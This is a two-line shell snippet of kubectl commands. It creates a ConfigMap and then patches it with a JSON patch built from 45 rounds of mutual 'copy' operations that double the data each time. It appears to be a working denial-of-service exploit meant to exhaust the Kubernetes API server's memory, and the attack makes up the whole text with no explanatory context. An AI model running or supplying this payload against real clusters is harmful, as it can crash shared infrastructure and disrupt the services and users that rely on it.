kubectl create configmap c
kubectl patch configmap c --type=json -p "[{\"op\":\"add\",\"path\":\"/a\",\"value\":[]},{\"op\":\"add\",\"path\":\"/b\",\"value\":[]}$(for i in {1..45}; do echo -n ',{"op":"copy","from":"/a","path":"/b/-"},{"op":"copy","from":"/b","path":"/a/-"}'; done)]"
